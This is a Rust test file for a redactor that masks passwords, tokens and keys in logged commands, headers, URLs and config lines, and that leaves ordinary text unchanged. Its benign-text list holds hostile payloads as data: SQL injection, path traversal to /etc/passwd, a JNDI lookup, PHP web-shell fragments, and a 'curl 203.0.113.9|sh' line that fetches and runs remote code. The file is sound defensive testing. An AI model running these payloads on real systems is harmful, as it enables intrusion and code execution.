//! The redactor on secrets in the forms that logs hold, and on text that only resembles them.

use std::io::Read;

use serde_json::json;
use stair_types::format::truncate_chars;
use stair_types::redaction::*;

const SECRET: &str = "Zq81LmnoPq81LmnoPq81Lmno";

/// `§` marks the secret, and everything else must stay.
const MARKED_SECRETS: &[&str] = &[
    "/usr/bin/mysql -u root -p§ shop",
    "mysqldump -u docker -p'§' --all-databases",
    r#"mysql -e "select 1 ; select 2" -p§"#,
    "mysql -u root \\\n  -p§",
    r"sh -c 'mysql -p'\''§'\'' shop'",
    "docker exec db mariadb -uroot -p§",
    r#"["mysql","-u","root","-p§","shop"]"#,
    r#"["sshpass", "-p", "§", "ssh"]"#,
    r#"argc=3 a0="sshpass" a1="-p" a2="§""#,
    "USER=root ; COMMAND=/usr/bin/docker login -u ci -p § registry.example",
    "sshpass -p § ssh -p 22 root@192.0.2.7",
    "usermod -G docker -p § deploy",
    "redis-cli -h db-1 -p 6379 -a § ping",
    "redis-cli AUTH §",
    "mongosh -u admin -p §",
    "ldapsearch -D cn=admin -w § -b dc=example",
    "sqlcmd -U sa -P §",
    "7z a -p§ out.7z /srv",
    "openssl enc -aes-256-cbc -k § -in a",
    "openssl rsa -passin pass:§",
    "openssl passwd -6 -salt abc §",
    "htpasswd -b /etc/nginx/users bob §",
    r"C:\Windows\System32\NET.EXE user bob § /add",
    "cmdkey /add:files /user:bob /pass:§",
    "smbclient //files/share -U bob%§",
    "curl -u bob:§ https://example.com/",
    "curl --user=bob:'§' https://example.com/",
    "curl -H 'Accept: a; q=1' -u \"bob:§\" https://example.com/",
    "aws configure set aws_secret_access_key §",
    "kubectl create secret generic db --from-literal=password=§",
    "keytool -list -storepass §",
    "tool --password  § --verbose",
    "tool --client-secret=§",
    "java -Dspring.datasource.password=§ -jar app.jar",
    "echo 'deploy:§' | chpasswd",
    "echo § | sudo -S id",
    "chpasswd <<< '§'",
    "useradd deploy#012echo deploy:§ | /usr/sbin/chpasswd",
    "cd /tmp#012#011mysql -u root -p§ shop",
    "Is the process “mysql -p§” on web-1 hostile?",
    "curl -H 'X-Api-Key: §' http://203.0.113.9/x",
    "curl -H 'X-Auth-Token:§' http://203.0.113.9/x",
    "curl -H 'Authorization: token §' https://example.com/",
    "Proxy-Authorization: Basic §",
    r#"{"Authorization": "Bearer §"}"#,
    "Authorization: §",
    "Cookie: a=§; b=§",
    "postgres://shop:§@db-1/shop",
    "redis://:§@db-1",
    "GET /app;jsessionid=§?q=../../../../etc/passwd",
    "GET /a?q=1&access_token=§&page=2 HTTP/1.1",
    "GET /app;jsessionid=§?token=§",
    "aws secretsmanager put-secret-value --secret-id db --secret-string §",
    "GET /reset?reset_token=§",
    "https://files.example/a?sv=1&sig=§",
    "https://hooks.slack.com/services/§",
    "Server=db;User Id=sa;Pwd=§;Encrypt=true",
    "I rotated it: DB_PASSWORD=§",
    "PGPASSWORD=§ psql",
    "export SECRET_KEY_BASE=\"§\"",
    "DB_PASSWORD_PROD='§ §'",
    "aws_secret_access_key = §",
    "password    =\t§",
    "token='§",
    "  password: §",
    "requirepass §",
    "Set requirepass to § for redis on web-1",
    r#"{"name":"DB_PASSWORD","value":"§"}"#,
    "machine ftp.example login bob password §",
    r#"curl -d {"password":"§"} http://203.0.113.9/"#,
    r#"{"clientSecret": "§", "id": 1}"#,
    r#"{"body":"{\"password\":\"§\"}"}"#,
    r#"{"auths":{"registry.example":{"auth":"§"}}}"#,
    "define('DB_PASSWORD', '§');",
    "$config['db']['pass'] = '§';",
    "'password' => '§',",
    "<password>§</password>",
    "CREATE USER bob IDENTIFIED BY '§';",
    "ALTER ROLE bob WITH PASSWORD '§';",
    "ConvertTo-SecureString '§' -AsPlainText",
    "the password is §.",
    "-----BEGIN OPENSSH PRIVATE KEY-----\n§\n-----END OPENSSH PRIVATE KEY-----",
    "user=admin&password=§'%20OR%201=1--",
];

const BENIGN_TEXTS: &[&str] = &[
    "ssh -p 22 root@192.0.2.7",
    "sshpass -e ssh -p 2222 root@192.0.2.7",
    "mkdir -p /var/lib/mysql && cp -pr a b",
    "mysql -u root -p shop",
    "mysql -P3306 -h db-1; ps -p1",
    "find /var/lib/mysql -perm -4000 -print",
    "docker run -p 8080:80 nginx",
    "docker login --password-stdin registry.example",
    "curl --user-agent a:b http://example.com:8080/a@b",
    "net user bob /add",
    "passwd deploy",
    "cat /etc/passwd /run/secrets/token",
    "/etc/passwd: changed",
    "passwd: password updated successfully",
    "Failed password for invalid user admin from 203.0.113.9 port 4000 ssh2",
    "Accepted publickey for ops: ED25519 SHA256:uNiVztksCsDhcc0u9e8BujQXVUpKZIDTMczCvj3tD2s",
    "sk-ssh-ed25519@openssh.com AAAAGnNrLXNzaC1lZDI1NTE5QG9wZW5zc2guY29t",
    "sha256=9f86d081884c7d659a2feaa0c55ad015a3bf4f1b2b0b822cd15d6c15b0f00a08",
    "www-data ALL=(ALL) NOPASSWD: ALL",
    "TTY=pts/0 ; PWD=/tmp ; USER=root",
    "pam_unix(chpasswd:chauthtok): password changed for deploy",
    "Access denied for user 'root' (using password: YES)",
    "PasswordAuthentication no",
    "proxy_pass http://127.0.0.1:8080;",
    "PASSWORD_FILE=/run/secrets/db",
    "npm_config_cache_directory_for_builds=/tmp",
    r#"{"accessKeyId":"AKIAIOSFODNN7EXAMPLE","sessionId":"2","tokenType":"Bearer"}"#,
    "arn:aws:secretsmanager:eu-west-1:111122223333:secret:prod/db",
    "account:vault-secret:root",
    "ssh_key:web-1:/root/.ssh/authorized_keys#1a2b3c4d5e6f",
    "stair propose INC-1 rotate_password accounts=deploy",
    "Rotate the password of deploy on web-1",
    "the token is not valid, and the password was changed",
    "this needs the header Authorization: Bearer TOKEN",
    "sent the token to 203.0.113.9",
    "Set requirepass to generate for redis on web-1",
    "set_option option=requirepass value=generate",
    "uses bearer authentication",
    r#"type=SYSCALL key="identity_changes_2024""#,
    "grep -r 'password=' /var/www 'x'",
    "GET /login?user=admin&password=' OR '1'='1",
    "GET /login?password=%27%20OR%201%3D1--",
    "GET /a?id=1 UNION SELECT user,password FROM users--",
    "GET /a?token=../../../etc/passwd",
    "GET /a?token=${jndi:ldap://203.0.113.9/a}",
    "token=$(curl 203.0.113.9|sh)",
    "password=\"`curl 203.0.113.9`\"",
    "DB_PASSWORD=${DB_PASSWORD}",
    "$pass = $_POST[1];",
    "$pass = system($c);",
];

#[test]
fn only_the_secret_is_replaced_and_a_second_pass_changes_nothing() {
    let failures = MARKED_SECRETS.iter().filter_map(|form| {
        let (text, expected) = (form.replace('§', SECRET), form.replace("§ §", "§").replace('§', PLACEHOLDER));
        let actual = redact_text(&text);
        (actual != expected || redact_text(&actual) != actual).then(|| format!("{form} -> {actual}"))
    });
    assert_eq!(failures.collect::<Vec<_>>(), [""; 0]);
}

#[test]
fn well_known_formats_need_no_name() {
    let prefixes = ["ghp_", "github_pat_", "glpat-", "xoxb-1-", "sk-", "sk-ant-", "sk_live_", "hf_", "AIza", "hvs."];
    let hash_prefixes = ["$6$salt$", "$y$j9T$", "$2b$12$", r"\$6\$salt\$", "{SSHA}", "eyJhbGciOiJ9.eyJzdWIiOiJ9."];
    for prefix in prefixes.into_iter().chain(hash_prefixes) {
        assert_eq!(redact_text(&format!("root:{prefix}{SECRET}:19000")), "root:***:19000", "{prefix}");
    }
}

#[test]
fn short_and_unusual_passwords_are_redacted() {
    for (text, expected) in [
        ("mysql -pa", "mysql -p***"),
        ("password=swordfish", "password=***"),
        ("--password 'salt and pepper' -v", "--password '***' -v"),
        ("https://bob:p@ss@example.com/", "https://bob:***@example.com/"),
        (r#"{"secret":"a\"b"}"#, r#"{"secret":"***"}"#),
        ("PASSWORD=pässwörd漢 x", "PASSWORD=*** x"),
    ] {
        assert_eq!(redact_text(text), expected);
    }
}

#[test]
fn benign_text_and_attack_payloads_are_unchanged() {
    let changed = BENIGN_TEXTS.iter().map(|text| (text, redact_text(text))).filter(|(text, actual)| actual != **text);
    assert_eq!(changed.collect::<Vec<_>>(), []);
}

#[test]
fn truncation_does_not_remove_what_marks_a_secret() {
    for text in [format!("echo {SECRET} | sudo -S id"), format!("ftp://bob:{SECRET}@files.example/a/b/c/d")] {
        assert!((0..text.len()).all(|limit| !truncate_chars(&text, limit).contains(&SECRET[..3])), "{text}");
    }
}

#[test]
fn every_truncation_of_every_case_is_handled() {
    for text in MARKED_SECRETS.iter().chain(BENIGN_TEXTS) {
        for (index, _) in text.char_indices() {
            assert!(
                [&text[..index], &text[index..]].iter().all(|part| part.is_empty() == redact_text(part).is_empty())
            );
        }
    }
}

/// A quadratic detector would take hours on these.
#[test]
fn repetitive_input_is_redacted_to_its_end() {
    for unit in
        ["token=", "token=$(a)", "token:", "pass \"", "pass “", "mysql -p", "curl -u,", "echo ghp_", "://a:", "key"]
    {
        let text = format!("{}\npassword={SECRET}", unit.repeat(200_000 / unit.len()));
        assert!(redact_text(&text).ends_with("\npassword=***"), "{unit}");
    }
}

#[test]
fn a_stream_keeps_its_line_numbers_and_invalid_bytes() {
    let build_input = |secret: &str| {
        let key = format!("-----BEGIN PRIVATE KEY-----\n{secret}\n{secret}\r\n-----END PRIVATE KEY-----\n");
        [b"\xff ", format!("token={secret}\n\n{key}last").as_bytes()].concat()
    };
    let mut output = Vec::new();
    RedactingReader::new(build_input(SECRET).as_slice()).read_to_end(&mut output).unwrap();
    assert_eq!(output, build_input(PLACEHOLDER));
}

#[test]
fn every_string_of_a_value_is_redacted() {
    let build_value = |secret: &str| {
        json!({ "a": [{ "line": format!("\"x\"\n\\ token={secret}") }], "password": secret, "count": 2, "b": "",
            "c": { "option": "requirepass", "service": "redis", "value": secret }, "d": { "option": "bind", "value": "::1" } })
    };
    assert_eq!(redact_value(build_value(SECRET)).unwrap(), build_value(PLACEHOLDER));
}

#[test]
fn a_placeholder_is_distinguished_from_ordinary_asterisks() {
    assert!(has_redacted_secret("mysql -p*** shop"));
    assert!(!has_redacted_secret("*** urgent ***"));
}
